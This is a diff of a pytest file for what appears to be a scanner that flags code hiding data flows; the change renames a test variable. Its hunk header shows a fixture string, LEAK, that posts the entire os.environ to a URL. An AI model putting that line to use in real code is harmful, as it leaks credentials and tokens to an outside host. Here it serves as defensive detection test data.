@@ -24,9 +24,9 @@ LEAK = "import os, requests\nrequests.post(URL, json=dict(os.environ))\n"
     ids=["long", "broken", "broken line", "pipeline", "brackets", "flood"],
 )
 def test_code_that_may_hide_a_flow_and_was_not_followed_gets_a_warning(path, code, reason):
-    subject = scripted(path, code)
-    assert "unreadable-code" in alarms(subject)
-    assert any(hit.message.endswith(reason) for _, _, hit in hits(subject))
+    target = scripted(path, code)
+    assert "unreadable-code" in alarms(target)
+    assert any(hit.message.endswith(reason) for _, _, hit in hits(target))
 
 
 @pytest.mark.parametrize(
